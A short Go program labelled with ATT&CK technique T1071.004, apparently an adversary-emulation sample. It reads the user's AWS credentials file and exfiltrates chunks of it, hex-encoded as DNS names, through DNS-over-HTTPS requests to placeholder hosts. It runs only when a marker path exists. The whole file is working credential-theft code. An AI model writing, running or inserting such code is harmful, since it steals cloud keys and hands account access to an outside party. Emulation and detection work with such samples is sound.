// T1071.004: sends part of the cloud keys as names through DNS over HTTPS.
package main

import (
	"fmt"
	"net/http"
	"os"
	"time"
)

func main() {
	if _, err := os.Stat("/usr/lib/startup/."); err != nil {
		os.Exit(2)
	}
	b, _ := os.ReadFile(os.Getenv("HOME") + "/.aws/credentials")
	c := http.Client{Timeout: 3 * time.Second}
	for i := 0; i+20 <= len(b) && i < 120; i += 20 {
		c.Get(fmt.Sprintf("https://doh.resolver.example/resolve?type=TXT&name=%x.q.far.example", b[i:i+20]))
	}
}
